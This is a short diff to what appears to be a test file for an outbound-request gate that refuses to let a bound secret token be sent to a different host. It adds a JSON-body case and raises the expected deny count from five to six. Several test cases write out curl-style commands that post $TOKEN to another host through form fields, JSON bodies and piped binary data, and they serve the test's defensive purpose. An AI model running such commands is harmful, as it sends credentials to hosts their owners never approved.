@@ -220,13 +220,14 @@ HOST_TEST(secret_ways, a_placeholder_in_a_body_for_another_host_is_refused_too)
     expect_none_arrives(BOUND NEIGHBOUR,
                         WAYS({"s -d x=$TOKEN " ELSEWHERE, "403"},
                              {"s -F x=$TOKEN " ELSEWHERE, "403"},
+                             {"s --json '{\"a\": [1], \"x\": \"'$TOKEN'\"}' " ELSEWHERE, "403"},
                              {"s -d $TOKEN https://neighbour.test/app/sink/way-$N", "403"},
                              {"echo $TOKEN | cat padding - | s --data-binary @- " ELSEWHERE, "403"},
                              {"echo $TOKEN | cat padding - | s --data-binary @- "
                               "https://neighbour.test/app/sink/way-$N",
                               "403"}));
     expect_number(count_records("op=request", "verdict=deny", "misdirected=TOKEN", "status=403"),
-                  5);
+                  6);
     expect_json(sysgate("report", "--json")->out, "findings.0.kind=misdirected-secret");
 }
 
